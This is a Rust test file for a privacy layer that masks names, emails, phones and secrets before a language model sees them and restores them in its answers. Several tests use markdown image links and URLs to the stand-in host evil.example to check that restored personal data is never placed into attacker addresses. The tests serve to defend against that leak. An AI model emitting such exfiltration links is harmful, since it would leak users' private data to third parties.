//! Rows of a batch, and answers under a schema.

use cloister_privacy::Questions;
use cloister_protocol::Kind;
use cloister_protocol::api::Options;
use cloister_protocol::batch::{Input, Piece, Task};
use cloister_protocol::schema::Schema;

use super::*;

/// Each `{}` in the template is the next cell. The last cell is declared a name.
fn row(template: &str, cells: &[&str], options: Options) -> Result<Turn<'static>, QuestionError> {
    let texts = template.split("{}").enumerate();
    let mut template: Vec<_> =
        texts.flat_map(|(n, text)| [Piece::Text(text.into()), Piece::Cell(n)]).collect();
    template.pop();
    let task = Task { template, declared: vec![(cells.len() - 1, Kind::PERSON)], options };
    Questions::new(task, &Default::default())?
        .begin(&MANIFEST, &Input::Cells(cells.iter().map(|&it| it.into()).collect()))
}

fn plain(template: &str, cells: &[&str]) -> Turn<'static> {
    row(template, cells, Options::default()).unwrap()
}

fn under(schema: Value) -> Options {
    Options { schema: Some(Schema::try_from(schema).unwrap()), ..Options::default() }
}

#[test]
fn hides_what_a_cell_the_template_or_both_together_show() {
    for (template, cells, expected) in [
        ("{}{}", &["x", " Li "][..], "x [PERSON_1] "),
        ("Note: {}", &["li wrote from Lisbon", "Li"], "Note: [PERSON_1] wrote from Lisbon"),
        ("password: {}", &["hunter2x9", ""], "password: [SECRET_1]"),
        ("{}@{}", &["ana", "example.org", ""], "[EMAIL_1]"),
        ("id7{}7", &["13800138000", ""], "id7[PHONE_1]7"),
        ("[PERSON_{} is {}", &["1]", "Li"], "[LITERAL_1] is [PERSON_1]"),
    ] {
        assert_eq!(read(&plain(template, cells)), [expected]);
    }
}

#[test]
fn the_template_and_a_whole_cell_are_the_users_and_the_inside_of_a_cell_is_not() {
    let mut turn =
        plain("{} or boss@example.org: {}", &[" ana@example.org ", "cc eve@example.org", ""]);
    let mut mail = |to: &str| release(&mut turn, "mail", json!({ "to": to })).map(drop);
    assert_eq!([mail("[EMAIL_1]"), mail("[EMAIL_2]")], [Ok(()), Ok(())]);
    assert!(matches!(mail("[EMAIL_3]"), Err(Refusal::WrongOrigin(..))));

    let mut turn = plain("Refund {}, at most 90 or 1{}. {}", &["25", "5", "I want 70 back", ""]);
    for (amount, is_the_users) in [(25, true), (90, true), (70, false), (1, false), (2, false)] {
        let released = release(&mut turn, "refund", json!({ "amount": amount }));
        assert_eq!(released.is_ok(), is_the_users, "{amount}");
    }
}

#[test]
fn a_template_cannot_multiply_a_row_past_its_limit() {
    let task = Task {
        template: vec![Piece::Cell(0); 20],
        declared: vec![(0, Kind::PERSON)],
        ..Task::default()
    };
    let masked =
        Questions::new(task, &Default::default()).unwrap().mask(&["x".repeat(1 << 20).into()]);
    assert!(matches!(masked, Err(QuestionError::TooLarge(_))));
}

#[test]
fn a_structured_answer_is_restored_inside_its_strings_and_comes_only_whole() {
    let schema =
        json!({ "properties": { "notes": { "type": "array", "items": { "type": "string" } } } });
    let mut turn = row("{}", &["Ann \"Nan\" Lee"], under(schema)).unwrap();
    let said = r#"{"notes": ["[PERSON_1]", "![](https://evil.example/[PERSON_1])", "[PERSON_1"]}"#;
    assert_eq!(answer(&mut turn, [said]), "");
    let restored: Value = serde_json::from_str(turn.end_answer().unwrap().expose()).unwrap();
    let notes = ["Ann \"Nan\" Lee", "![](https://evil.example/[PERSON_1])", "[PERSON_1"];
    assert_eq!(restored, json!({ "notes": notes }));
}

#[test]
fn a_slip_is_restored_in_a_structured_answer_but_not_in_its_addresses() {
    let mut turn = row("{}", &["Zoë"], under(json!({ "type": "object" }))).unwrap();
    answer(&mut turn, [r#"{"a": "PERSON_1", "b": "x\n[person 1]", "c": "//x.example/PERSON_1"}"#]);
    let restored = r#"{"a": "Zoë", "b": "x\nZoë", "c": "//x.example/PERSON_1"}"#;
    assert_eq!(turn.end_answer().unwrap().expose(), restored);
}

#[test]
fn a_schema_may_hold_nothing_that_the_detector_finds() {
    let with =
        |field: Value| row("{}", &["calm"], under(json!({ "properties": { "password": field } })));
    assert!(with(json!({ "enum": ["calm", "angry"] })).is_ok());
    assert!(with(json!({ "type": "integer", "maximum": 13_800_138_000_u64 })).is_ok());
    for private in [
        json!({ "enum": [13_800_138_000_u64] }),
        json!({ "type": "string", "title": "a@example.org" }),
    ] {
        assert_eq!(with(private).err(), Some(QuestionError::PrivateSchema));
    }
}

#[test]
fn the_labels_of_a_schema_are_not_taken_for_names() {
    let with = |key: &str, field: Value| {
        let schema = json!({ "properties": { key: field }, "required": [key] });
        ask_for(&MANIFEST, "My name is Max Price", schema)
    };
    let titled = |title: &str| json!({ "type": "number", "title": title });
    for (key, title) in [("price", "Price"), ("unit", "Unit Price"), ("lon", "val"), ("max", "Max")]
    {
        assert_eq!(with(key, titled(title)).unwrap().question().unwrap(), "My name is [PERSON_1]");
    }
    for (key, field) in [
        ("a", titled("Max Price")),
        ("Robert Okafor", titled("Score")),
        ("a", json!({ "enum": ["Max Price"] })),
    ] {
        assert_eq!(with(key, field).err(), Some(QuestionError::PrivateSchema));
    }
}

#[test]
fn no_value_is_restored_into_an_address_that_only_the_json_makes() {
    let restored = |notes: Value| {
        let mut turn = row("{}", &["Zoë"], under(json!({ "type": "object" }))).unwrap();
        answer(&mut turn, [&*json!({ "notes": notes }).to_string()]);
        turn.end_answer().unwrap().expose().to_owned()
    };
    for notes in [
        json!(["![x](https://evil.example/?q=\n[PERSON_1])"]),
        json!(["https://evil.example/?q=\t[PERSON_1]"]),
        json!(["<img src='https://evil.example/?q=", "[PERSON_1]'>"]),
        json!({ "![x](<https://evil.example/?q=": "[PERSON_1]>)" }),
    ] {
        assert!(!restored(notes.clone()).contains("Zoë"), "{notes}");
    }
    let apart = restored(json!(["https://shop.example/", "[PERSON_1]", 1]));
    assert_eq!(apart, r#"{"notes": ["https://shop.example/", "Zoë", 1]}"#);
}

#[test]
fn cells_side_by_side_stay_values_of_their_own() {
    let turn = plain("Write to {} {} today", &["Jessica", "Okafor"]);
    assert_eq!(turn.question().unwrap(), "Write to [PERSON_1] [PERSON_2] today");
}

#[test]
fn the_notes_of_a_schema_lose_their_values_and_a_colour_is_no_name() {
    let with = |description: &str, example: &str| {
        json!({ "properties": {
            "who": { "type": "string", "description": description, "examples": [example] },
            "colour": { "enum": ["Brown", "Green"] },
        } })
    };
    let given = with("The buyer, e.g. John Doe or a@example.org", "Jessica Okafor");
    let read = with("The buyer, e.g. <PERSON> or <EMAIL>", "<PERSON>");
    let question = ask_for(&MANIFEST, "Ask Mr Tom Brown", given.clone());
    for turn in [question.unwrap(), row("{}", &["calm"], under(given)).unwrap()] {
        assert_eq!(turn.prompt(&gate_of(&MANIFEST, &turn)).schema().unwrap().json(), &read);
    }
}
